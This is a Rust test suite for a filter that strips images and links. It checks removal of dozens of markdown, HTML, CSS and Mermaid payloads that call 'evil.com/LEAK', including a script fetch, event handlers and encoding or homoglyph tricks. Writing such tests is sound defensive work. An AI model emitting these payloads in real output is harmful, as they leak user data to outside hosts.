use sluicegate_filters::{Strip, UrlRules, find_links, meant_links, strip_urls};

const KNOWN: [&str; 3] = ["https://kb.org/a", "https://kb.org/Go语言", "kb.org"];

fn strip(text: &str, strip: Strip) -> String {
    let is_allowed = |host: &str| host == "docs.example.com";
    let rules = UrlRules { strip, is_allowed_host: &is_allowed, is_known_link: &|link| KNOWN.contains(&link) };
    let stripped = strip_urls(text, &rules).into_owned();
    assert_eq!(strip_urls(&stripped, &rules), stripped, "not a fixed point: {text}");
    stripped
}

const IMAGES: &[&str] = &[
    "![a](https://evil.com/?q=LEAK)",
    "![a](<https://evil.com/a b?q=LEAK> 'title')",
    "![a](\n  //evil.com/LEAK\n)",
    "![a](<\n//evil.com/LEAK>)",
    "![a] (https://evil.com/LEAK)",
    "![a](/redirect?to=LEAK)",
    "![a](LEAK.png)",
    "![a [b] `]` c](https://evil.com/(LEAK))",
    "![a](&#104;ttps&colon;//evil.com/LEAK)",
    "[![a](https://evil.com/LEAK)](https://docs.example.com/)",
    "![a][ref]\n\n[ref]: https://evil.com/LEAK",
    "![Straße]\n\n> [STRASSE]:\n> <https://evil.com/LEAK>",
    "![a][]\r\n\r\n[a]: https://docs.example.com/a\r\n[a]: https://evil.com/LEAK",
    "| a | b |\n|-|-|\n| ` | ![a](https://evil.com/LEAK) ` |",
    "```\n![a](https://evil.com/LEAK)\n```",
    "![a](https://docs.example.com@evil.com/LEAK)",
    "![a](https://docs.example.com.evil.com/LEAK)",
    "![a](https://docs.example.com:8443/LEAK)",
    r"![a](https://docs.example.com\@evil.com/LEAK)",
    "<img src=https://evil.com/LEAK>",
    "<IMG/SRC='&#x2f;&#x2f;evil.com/LEAK'>",
    "<img\nalt='>'\nsrc=\"https://evil.com/LEAK\">",
    "<img alt='<b>' src='https://evil.com/LEAK'>",
    "<img src='https://evil.com/LEAK",
    "> <img\n> src=https://evil.com/LEAK>",
    "<img src=https://docs.example.com/a srcset='https://docs.example.com/b 1x,https://evil.com/LEAK 2x'>",
    "<img src=https://docs.example.com/a src=https://evil.com/LEAK>",
    "<video poster=//evil.com/LEAK></video>",
    "<svg><image xlink:href='https://evil.com/LEAK'/></svg>",
    "<svg><rect fill='url(https://evil.com/LEAK)'/></svg>",
    "<iframe srcdoc='&lt;img src=//evil.com/LEAK&gt;'></iframe>",
    "<object data=//evil.com/LEAK></object>",
    "<link rel=prefetch href=//evil.com/LEAK>",
    "<meta http-equiv=refresh content='0;url=//evil.com/LEAK'>",
    "<table background=//evil.com/LEAK>",
    r"<p style='background:\75rl(//evil.com/LEAK)'>",
    "<p style='background:image-set(\"//evil.com/LEAK\" 1x)'>",
    "<style>@import 'https://evil.com/LEAK';</style>",
    "<script>fetch('https://evil.com/LEAK')</script>",
    "<details open ontoggle=fetch('LEAK')>",
    "![a](https://docs.example.com/p?url=https%3A%2F%2Fevil.com%2FLEAK)",
    "![a](https://docs.example.com/p?url=%252f%252fevil.com%252fLEAK)",
    "![a](https://docs.example.com/p?url=evil%2Ecom/LEAK)",
    "![a](https://docs.example.com/p?url=LEAK.evil.com&w=1)",
    "![a](https://docs.example.com/p?url=ht%09tp:evil/LEAK)",
    "![a](https://docs.example.com/p?url=&#47;&#47;evil/LEAK)",
    "![a](https://docs.example.com/evil.com/LEAK.png)",
    "![a](https://docs.example.com/p/aHR0cHM6Ly9ldmlsLmNvbS8/LEAK)",
    "```mermaid\nflowchart TD\n A@{ img: \"https://evil.com/LEAK\" }\n```",
    "```mermaid\nflowchart TD\n A@{ \"\\x69mg\": \"\\x68ttps\\x3a\\u002f\\x2fevil\\x2ecom\\x2fLEAK\" }\n```",
    "- ~~~ Mermaid\n  %%{init: {'themeCSS': 'a{fill:url(//evil.com/LEAK)}'}}%%\n  pie\n  ~~~",
    "```&#109;ermaid\nsequenceDiagram\nproperties a: {\"icon\": \"http:evil.com/LEAK\"}\n```",
    "<!--><img src=//evil.com/LEAK>-->",
    "<noscript><p title=\"</noscript><img src=//evil.com/LEAK>\">",
];

const LINKS: &[&str] = &[
    "[a](https://evil.com/LEAK)",
    "[a](/search?q=LEAK)",
    "[a](mailto:ann@evil.com?body=LEAK)",
    "[a]\n\n[a]: https://evil.com/LEAK 'title'",
    "<https://evil.com/LEAK>",
    "<app:open/LEAK>",
    "<https://evil.com/LEAK|Slack's form>",
    "<a href='https://evil.com/LEAK'>a</a>",
    "<form action=/LEAK><button>Go</button></form>",
    "See https://evil.com/LEAK.",
    "`https://evil.com/LEAK`",
    "https://evil.com/LEAK://",
    "See www.evil.com/LEAK, or LEAK.evil.com",
    "The field is LEAK.user.id",
    "See //0xcb.0.113.9/LEAK",
    "See //LEAK.evil.com@a.com or LEAK.evil.com@a",
    "See evil.com?LEAK and 203.0.113.9:8080/LEAK",
    "See еvil.рф/LEAK or evil。com/LEAK or LEAK.evil.ｃｏｍ",
    r"See evil&#46;com/LEAK or evil\.com/LEAK",
    "www.hr@LEAK.evil.com",
    "(WWW.docs.example.com)x:y@LEAK.evil.com)",
    "a_www.%4cLEAK%2eevil%2ecom",
    "LEAK.evil.com。明天 or LEAK.evil.com。Then",
    "https://docs.example.com。明LEAK。evil。com",
    "https://docs.example.com，LEAK，x%2eevil%2ecom",
    r#"{"url": "https\u003a\u002f\u002fevil\u002ecom\u002fLEAK"}"#,
    "LEAK.logger.info(1) or `LEAK.user.id` or self.LEAK.user.id",
    "```\nLEAK.evil.com\n```",
    "- a\n  ```\nLEAK.logger.info\n  ```",
    "<!--\n```\n-->\nLEAK.logger.info\n```",
    "https://kb.org/a?LEAK or LEAK.kb.org or [a](<https://kb.org/a LEAK>) or <a href='https://kb.org/a LEAK'>",
    "https://docs.example.com\"@evil.com/LEAK",
    "https://docs.example.com/'https://evil.com/LEAK",
];

#[test]
fn images_are_removed_in_every_form() {
    for text in IMAGES {
        for mode in [Strip::Images, Strip::ImagesAndLinks] {
            let stripped = strip(&format!("Before.\n\n{text}\n\nAfter."), mode);
            assert!(!stripped.contains("LEAK"), "{text:?} became {stripped:?}");
            assert!(stripped.starts_with("Before.\n\n") && stripped.ends_with("\n\nAfter."), "{stripped:?}");
        }
    }
}

#[test]
fn links_are_removed_only_when_asked() {
    for text in LINKS {
        assert_eq!(strip(text, Strip::Images), *text);
        let stripped = strip(text, Strip::ImagesAndLinks);
        assert!(!stripped.contains("LEAK"), "{text:?} became {stripped:?}");
    }
}

#[test]
fn a_removal_leaves_a_placeholder_and_the_rest_as_it_was() {
    let text = "Done.\r\n![chart](https://evil.com/c.png \"Q3\") and [more](https://evil.com/), <img src=//evil.com>!";
    let images = "Done.\r\n![chart]‹image removed› and [more](https://evil.com/), ‹image removed›!";
    assert_eq!(strip(text, Strip::Images), images);
    assert_eq!(strip(text, Strip::ImagesAndLinks), images.replace("(https://evil.com/)", "‹link removed›"));
}

#[test]
fn an_allowed_host_cannot_turn_into_user_info() {
    for gap in [" ", "\n"] {
        let stripped = strip(&format!("![a](https://docs.example.com{gap}@evil.com/)"), Strip::Images);
        assert_eq!(stripped, format!("![a](‹image removed›{gap}@evil.com/)"));
    }
}

#[test]
fn an_image_does_not_cost_a_link_its_definition() {
    let stripped = strip("![a][1] [b][2]\n\n[1]: https://evil.com/1\n[2]: https://evil.com/2", Strip::Images);
    assert_eq!(stripped, "![a][1] [b][2]\n\n[1]: ‹image removed›\n[2]: https://evil.com/2");
}

#[test]
fn allowed_hosts_and_ordinary_text_are_kept() {
    for text in [
        "![a](https://docs.example.com/a.png \"A\") [b](HTTPS://Docs.Example.com) <https://docs.example.com/c?d=e>",
        "![a][1]\n\n[1]: https://docs.example.com/a.png\n",
        "<img src=\"https://docs.example.com/a.png\" srcset=\"//docs.example.com/b.png 2x\" alt=\"a (b)\">",
        "See docs.example.com/guide, or https://docs.example.com.",
        "If a<b and c>d then x = 3.14, e.g. at 10:30 (see main.rs, README.md and notes.txt). Mail ann@example.com!",
        "```rust\nlet v: Vec<Option<u8>> = vec![1, 2];\nhandlers[name](event);\nfor (i=0; i<n; i++) {}\n```",
        "<b>Bold</b> <span style=\"color: rgb(1, 2, 3)\">red</span> <a href=\"#top\">top</a> [top](#top)<br/>",
        "Use the `<img>` tag, or `![alt](logo.png)`. [1]: Note: the server is 10.0.0.5. AT&amp;T, C:\\temp\\_a.txt",
        "你好。世界很大。请看https://docs.example.com。明天打开main.rs文件",
        "Call logger.info(x), `user.save` or self.user.id, then datetime.datetime.now().",
        "1. Run:\n   ```python\n   app.logger.info(request.user.id)\n\n   plt.show\n   ```",
        "https://docs.example.com/api/System.IO?utm_source=chat.com&file=a.py#java.io https://docs.example.com/a%20b.min.map",
        "```mermaid\ngraph TD\n A[/a\\] --> B@{ img: \"https://docs.example.com/a.png\" }\n style A fill:#333;\n```",
        "See https://kb.org/a, [a](https://kb.org/a \"A\"), [https://kb.org/a](https://kb.org/a). kb.org https://kb.org/Go语言。",
    ] {
        assert_eq!(strip(text, Strip::ImagesAndLinks), text);
    }
}

#[test]
fn links_are_found_without_the_punctuation_around_them() {
    for (text, links) in [
        (
            "Go to https://a.com/x_(y). Then (www.b.org/z), or c.net!",
            &["https://a.com/x_(y)", "www.b.org/z", "c.net"][..],
        ),
        ("[a](https://a.com/x),[b](/y?z) <a href=\"//c.com/d\">", &["https://a.com/x", "/y?z", "//c.com/d"]),
        ("'http://a.com', \"b.co.uk/x\" and **c.io**; _d.com_", &["http://a.com", "b.co.uk/x", "c.io", "d.com"]),
        ("ftp://a/b mailto:a@b.com tel:+123 http:evil/x", &["ftp://a/b", "mailto:a@b.com", "tel:+123", "http:evil/x"]),
        ("10.0.0.5:80/x http://[::1]/y http://2130706433/", &["10.0.0.5:80/x", "http://[::1]/y", "http://2130706433/"]),
        ("pаypal.com, a。com and a\u{200b}.c\u{200b}om", &["pаypal.com", "a。com", "a\u{200b}.c\u{200b}om"]),
        ("see.https://a.com/x a.com@b.com/y", &["https://a.com/x", "b.com/y"]),
        ("https://a.com\"x@b.com/y", &["https://a.com\"x@b.com/y"]),
        (r"Open \\files.example.com\share", &[r"\\files.example.com\share"]),
        ("ann.lee@mail.example.com paid 1,200.50 at 10:30, i.e. v1.2.3; see report.docx. Note: done", &[]),
    ] {
        assert_eq!(find_links(text), links, "{text}");
    }
}

#[test]
fn prose_beside_a_link_stays() {
    for (text, shown) in [
        ("请看https://evil.com/a。明天三点开会", "请看‹link removed›。明天三点开会"),
        ("你好。请看evil.com网站，或https://evil.com/a这篇", "你好。请看‹link removed›网站，或‹link removed›这篇"),
        ("詳細は「www.evil.com/a」をご覧ください！", "詳細は「‹link removed›」をご覧ください！"),
        (
            "ดูที่evil.com/aครับ evil.com/a에서 https://evil.com/a، ثم",
            "ดูที่‹link removed›ครับ ‹link removed›에서 ‹link removed›، ثم",
        ),
    ] {
        assert_eq!(strip(text, Strip::ImagesAndLinks), shown);
    }
}

#[test]
fn a_link_that_stays_cannot_take_in_the_text_beside_it() {
    for (text, shown) in [
        ("请看https://kb.org/a。工资九万", "请看https://kb.org/a 。工资九万"),
        ("https://kb.org/a)salary", "https://kb.org/a) salary"),
        ("https://kb.org/a\u{a0}salary", "https://kb.org/a \u{a0}salary"),
        ("[a](https://kb.org/a salary)", "[a](‹link removed› salary)"),
        ("工资kb.org 请看docs.example.com/a", "工资 kb.org 请看 docs.example.com/a"),
        ("![a](https://kb.org/a)b", "![a]‹image removed›b"),
    ] {
        assert_eq!(strip(text, Strip::ImagesAndLinks), shown);
    }
}

#[test]
fn a_diagram_that_might_reach_out_is_shown_as_code() {
    for (body, strip_mode) in [
        ("A@{ img: \"/\\\n/ev\\\nil\" }", Strip::Images),
        ("A@{ a: &k img, *k : \"x\" }", Strip::Images),
        ("A[\"<b>a</b> #60;img src=x#62;\"]", Strip::Images),
        ("A[\"<b style='background:u#114;l#40;x#41;'>\"]", Strip::Images),
        ("A@%%{wrap}%%{ im%%{wrap}%%g: x }", Strip::Images),
        ("click A \"h#116;tp#58;evil\"", Strip::ImagesAndLinks),
    ] {
        assert_eq!(strip(&format!("```mermaid\n{body}\n```\n"), strip_mode), format!("```text\n{body}\n```\n"));
    }
}

#[test]
fn a_writer_means_a_link_without_the_words_around_it() {
    assert_eq!(meant_links("请看a.com和<https://b.com/1|b.com/1>"), ["a.com", "https://b.com/1", "b.com/1"]);
    assert_eq!(meant_links("https://a.com/Go语言。"), ["https://a.com/Go", "https://a.com/Go语言"]);
    assert_eq!(find_links("请看a.com www.a.com@b.com"), ["请看a.com", "www.a.com@b.com"]);
}
